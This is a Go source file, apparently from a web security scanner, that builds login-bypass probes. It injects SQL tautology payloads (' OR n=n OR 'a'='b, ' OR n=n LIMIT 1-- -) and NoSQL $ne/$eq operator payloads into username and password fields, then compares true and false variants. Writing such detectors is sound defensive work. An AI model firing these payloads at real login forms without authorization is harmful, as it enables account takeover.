package loginbypass

import (
	"fmt"
	"math/rand/v2"
	"net/url"
	"strings"

	"assay/internal/engine/check/member"
	"assay/internal/engine/surface"
)

// condition is a pair of logins that differ only in whether their query is true.
type condition struct {
	holds, fails surface.Template
	variant      string
}

// The SQL conditions, each with a value and two numbers to fill in. None ends the statement.
const (
	// between is true whatever AND follows it, and needs no comment.
	between = `%s' OR %d=%d OR 'a'='b`
	// firstRow is for code that wants exactly one row.
	firstRow = `%s' OR %d=%d LIMIT 1-- -`
)

func conditions(t surface.Template) []condition {
	name, password, _ := member.Fields(t)
	n := 1000 + rand.IntN(8000)
	sql := func(format string, inputs ...surface.Input) condition {
		c := condition{holds: t, fails: t}
		for _, in := range inputs {
			c.holds = c.holds.Set(in, fmt.Sprintf(format, t.Value(in), n, n))
			c.fails = c.fails.Set(in, fmt.Sprintf(format, t.Value(in), n, n+1))
		}
		return c
	}
	all := []condition{sql(between, name, password), sql(firstRow, name)}
	if name.In == surface.JSON || name.In == surface.Form {
		all = append(all, condition{withOperator(t, "$ne", name, password), withOperator(t, "$eq", name, password), "nosql"})
	}
	return all
}

// withOperator turns each input into a document store's comparison with its own value.
func withOperator(t surface.Template, operator string, inputs ...surface.Input) surface.Template {
	const placeholder = "assayoperand"
	for _, in := range inputs {
		value := t.Value(in)
		t = t.Set(in, placeholder)
		if in.In == surface.JSON {
			t.Body = strings.Replace(t.Body, `"`+placeholder+`"`, fmt.Sprintf("{%q:%q}", operator, value), 1)
		} else {
			t.Body = strings.Replace(t.Body, "="+placeholder, url.QueryEscape("["+operator+"]")+"="+url.QueryEscape(value), 1)
		}
	}
	return t
}
